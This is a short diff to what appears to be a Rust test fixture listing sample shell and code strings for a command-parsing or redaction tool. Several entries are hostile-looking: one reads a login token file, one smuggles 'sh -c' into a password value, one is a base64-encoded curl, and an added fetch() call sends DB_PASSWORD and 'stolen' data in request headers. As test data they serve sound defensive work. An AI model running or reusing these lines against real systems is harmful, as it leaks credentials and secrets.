@@ -107,6 +107,8 @@ pub const READABLE: &[&str] = &[
     "curl https://github.com@one.test/a ssh://git@one.test/b",
     "TOKEN=$(cat ~/.config/tool/login) SECRET=one.test PASSWORD=\"sh -c ~/run\" tool",
     "tool --token-file ./login.txt --max-tokens 4096 --password \"${PASSWORD}\" -u 1000:1000",
+    "fetch(url, { headers: { 'X-Data': process.env.DB_PASSWORD!, 'X-More': stolen }})",
+    "curl -H 'Content-Type: text/html; charset=utf-8' https://one.test",
     "mkdir -p build2024dir",
     "echo Y3VybCBodHRwczovL29uZS50ZXN0L2E=",
 ];
